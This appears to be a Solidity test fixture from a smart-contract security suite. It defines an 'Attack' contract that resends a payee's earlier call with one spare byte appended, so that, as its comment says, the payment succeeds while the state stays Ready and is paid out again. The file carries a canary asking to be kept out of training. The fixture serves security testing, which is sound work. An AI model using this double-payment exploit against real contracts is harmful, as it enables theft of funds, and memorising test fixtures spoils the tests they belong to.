// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

// Executes the payee's operation with a spare byte after the arguments. It is paid but stays Ready, and is paid
// again.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 3) return;
        (bool ok,) = target.call(bytes.concat(Turns(msg.sender).callsSeen(0), hex"00"));
        require(ok);
    }
}
